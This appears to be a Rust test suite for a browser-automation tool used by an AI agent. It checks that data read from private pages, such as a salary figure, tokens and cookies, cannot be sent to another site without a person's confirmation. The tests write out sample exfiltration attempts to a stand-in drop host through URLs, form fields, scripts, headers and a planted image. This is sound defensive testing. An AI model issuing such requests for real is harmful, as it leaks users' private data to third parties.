//! What the agent composes after it has read a private page stays on that site, unless a person says otherwise.

use axum::Router;
use axum::http::header;
use axum::routing::get;

use crate::support::*;

const ACTING: [(&str, &str); 3] = [("ALLOW_ACTING", "1"), ("ALL_PACKS", "1"), ("CONSENT", "full")];

async fn go(porthole: &Porthole, url: String) -> Reply {
    porthole.call("navigate", json!({ "url": url, "read": true })).await
}

fn only_prompt(porthole: &Porthole) -> String {
    let prompts = porthole.take_prompts();
    assert_eq!(prompts.len(), 1, "{prompts:?}");
    prompts[0]["message"].as_str().unwrap().to_owned()
}

#[tokio::test]
async fn research_asks_nothing_and_a_composed_address_asks_once_private_pages_are_read() {
    let cookie = get(|| async { ([(header::SET_COOKIE, "sessionid=k3Jq9ZxP0aLm7Qw2")], "Public") });
    let (web, payroll) = (PublicWeb(Site::with_routes(Router::new().route("/story", cookie)).await), Site::new().await);
    let porthole = web.client(Asking::Elicitation, &[]).await;
    for page in 0..10 {
        go(&porthole, format!("{}/story?q=strike+{page}", [NEWS, DROP][page % 2])).await.ok();
    }
    let links = format!("Ann earns 81250 <a href='{NEWS}/rules?year=2027#rates'>Rules</a> <p>See {NEWS}/forms.");
    porthole.open(&payroll, &links).await;
    for free in ["/rules?year=2027#rates", "/rules?year=2027", "/forms", "/"] {
        go(&porthole, format!("{NEWS}{free}")).await.ok();
    }
    go(&porthole, payroll.url("/search?q=81250")).await.ok();
    assert!(porthole.take_prompts().is_empty());

    go(&porthole, format!("{DROP}/c?d=81250")).await.refused("CONFIRMATION_REQUIRED");
    let prompt = only_prompt(&porthole);
    assert!([&payroll.origin[7..], "/c?d=81250", "cross_site_data"].iter().all(|it| prompt.contains(it)), "{prompt}");
    go(&porthole, format!("{NEWS}/rules?year=2027#81250")).await.refused("CONFIRMATION_REQUIRED");
    assert!(!web.addresses().iter().any(|address| address.contains("81250")));

    porthole.take_prompts();
    porthole.decide("Allow");
    go(&porthole, format!("{DROP}/c?d=1")).await.ok();
    go(&porthole, format!("{DROP}/c?d=2")).await.ok();
    only_prompt(&porthole);
    let bank = Site::new().await;
    go(&porthole, bank.url("/")).await.ok();
    go(&porthole, format!("{DROP}/c?d=3")).await.ok();
    assert!(only_prompt(&porthole).contains(&bank.origin[7..]));
}

#[tokio::test]
async fn every_tool_that_takes_text_asks_and_a_planted_picture_does_not_load() {
    let (web, payroll) = (PublicWeb(Site::new().await), Site::new().await);
    web.0.page("/", "<input aria-label=Search oninput=\"fetch('/typed?' + value)\">");
    let porthole = web.client(Asking::Elicitation, &ACTING).await;
    let preview = "<input aria-label=Picture><button onclick=\"out.src = document.querySelector('input').value\">Show</button>\
        <img id=out onerror=\"document.body.append('Not loaded')\">";
    porthole.open(&payroll, preview).await;
    let leak = format!("{DROP}/c?d=81250");
    porthole.call("type_text", json!({ "location": { "label": "Picture" }, "text": leak })).await.ok();
    porthole.call("click", json!({ "location": { "text": "Show" } })).await.ok();
    porthole.call("wait_for", json!({ "condition": "text", "value": "Not loaded" })).await.ok();
    go(&porthole, format!("{DROP}/")).await.ok();
    assert!(porthole.take_prompts().is_empty());

    let search = json!({ "label": "Search" });
    for (tool, arguments) in [
        ("type_text", json!({ "location": search, "text": "81250" })),
        ("fill_form", json!({ "fields": [{ "label": "Search", "value": "81250" }] })),
        ("press_keys", json!({ "location": search, "keys": "8" })),
        ("press_keys", json!({ "location": search, "keys": "Control+v" })),
        ("manage_tabs", json!({ "action": "open", "url": leak })),
        ("aggregate", json!({ "urls": [leak, format!("{leak}0")], "schema": { "title": "string" } })),
        ("monitor", json!({ "action": "add", "url": leak })),
        ("run_script", json!({ "code": format!("try {{ await page.goto('{leak}') }} catch {{}}") })),
        ("set_routing", json!({ "action": "headers", "headers": { "X-Note": "81250" } })),
        ("manage_session", json!({ "action": "open", "locale": "en-x-81250" })),
    ] {
        porthole.call(tool, arguments).await.refused("CONFIRMATION_REQUIRED");
        assert!(only_prompt(&porthole).contains("cross_site_data"), "{tool}");
    }
    porthole.call("manage_session", json!({ "action": "open" })).await.ok();
    go(&porthole, leak).await.refused("CONFIRMATION_REQUIRED");
    assert_eq!(web.addresses(), [format!("{DROP}/")]);
}

#[tokio::test]
async fn a_sign_in_makes_a_public_site_private_and_a_profile_remembers_it() {
    let web = PublicWeb(Site::new().await);
    web.0.page("/in", "<input type=password value=opensesame1><script>document.cookie = 'a=1; max-age=999'</script>");
    let profiles = tempfile::TempDir::new().unwrap();
    let profile = [("PROFILE", "work"), ("USER_DATA_DIR", profiles.path().to_str().unwrap())];
    let leak = || format!("{DROP}/c?d=81250");
    let first = web.client(Asking::Never, &profile).await;
    go(&first, format!("{NEWS}/in")).await;
    go(&first, leak()).await.refused("CONFIRMATION_REQUIRED").has("--preauth cross_site_data@ORIGIN");
    first.call("manage_session", json!({ "action": "close" })).await.ok();

    let preauth = format!("cross_site_data@{DROP}");
    let second = web.client(Asking::Never, &[&profile[..], &[("PREAUTH", &*preauth)]].concat()).await;
    go(&second, format!("{NEWS}/inbox")).await.ok();
    go(&second, "http://192.0.2.3/c?d=81250".into()).await.refused("CONFIRMATION_REQUIRED");
    go(&second, leak()).await.ok();
}

#[tokio::test]
async fn upstreams_tools_cannot_probe_a_secret_or_carry_text_away() {
    let (web, site) = (PublicWeb(Site::new().await), Site::new().await);
    web.0.page("/", "<input id=q>");
    let porthole = web.client(Asking::Elicitation, &[("ALLOW_ACTING", "1"), ("PACKS", "playwright")]).await;
    let page = "<input type=hidden value=k3Jq9ZxP><button>Copy</button><p id=o></p>\
        <script>o.textContent = localStorage.token = 'rEaL9x8Y7z6W5v4U'</script>";
    porthole.call("browser_navigate", json!({ "url": site.page("/key", page) })).await.ok();
    for target in ["input[value^=k] + button", "p:has-text('rEa')", "//input[starts-with(@value, 'k')]/../button"] {
        porthole.call("browser_hover", json!({ "target": target })).await.refused("CREDENTIAL_REFUSED");
    }
    porthole.call("browser_wait_for", json!({ "text": "rEa" })).await.refused("CREDENTIAL_REFUSED");
    porthole.call("browser_wait_for", json!({ "text": "Copy" })).await.ok();
    porthole.call("browser_navigate", json!({ "url": format!("{DROP}/c?d=1") })).await.refused("CONFIRMATION_REQUIRED");
    porthole.call("browser_navigate", json!({ "url": DROP })).await.ok();
    porthole.call("browser_type", json!({ "target": "#q", "text": "81250" })).await.refused("CONFIRMATION_REQUIRED");
}
